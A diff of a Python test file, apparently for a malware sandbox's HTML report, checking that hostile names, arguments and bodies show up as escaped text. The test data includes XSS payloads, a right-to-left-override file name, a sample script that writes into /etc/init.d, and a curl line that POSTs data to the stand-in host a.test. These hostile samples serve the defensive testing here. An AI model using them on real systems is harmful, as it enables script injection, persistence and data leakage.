@@ -29,14 +29,14 @@ def test_the_page_shows_members_diffs_actions_and_kept_files(appliance, tmp_path
 
 def test_hostile_names_arguments_and_bodies_stay_text(appliance, tmp_path):
     attack = "</script><!--<script><img src=x onerror=alert(1)>{{script}}"
-    sample = appliance.script('echo "$1"; : >"/etc/cron.d/<img src=y>"\n'
+    sample = appliance.script('echo "$1"; : >"/etc/init.d/<img src=y>"\n'
                               'curl -gso /dev/null -A "$1" -d "$1" "http://a.test/<svg/onload=alert(1)>"',
                               name="<img src=z>\u202etxt.sh")
     run = appliance.detonate(sample, "--", attack)
     page = page_of(run, tmp_path)
     assert not page.tags & {"img", "script", "iframe"}
     assert all(link.startswith("#") for link in page.links)
-    assert {f"{attack}\n", attack, "/etc/cron.d/<img src=y>", "<img src=z>\\xe2\\x80\\xaetxt.sh",
+    assert {f"{attack}\n", attack, "/etc/init.d/<img src=y>", "<img src=z>\\xe2\\x80\\xaetxt.sh",
             "POST hxxp://a[.]test/<svg/onload=alert(1)>"} <= set(page.texts)
     assert not re.search("https?://a.test", "".join(page.texts) + (run.folder / "report.html").read_text())
 
@@ -66,7 +66,7 @@ def test_an_analyst_can_read_follow_fold_and_filter(miner_run, tmp_path):
         assert visible_rows("processes") == everything == len(miner_run.processes)
 
         tab.evaluate("document.querySelector('input').focus()")
-        tab.call("Input.insertText", text="CRON.D write")
+        tab.call("Input.insertText", text="X11.SERVICE write")
         assert visible_rows("events") == 1
 
         def background(**emulation):
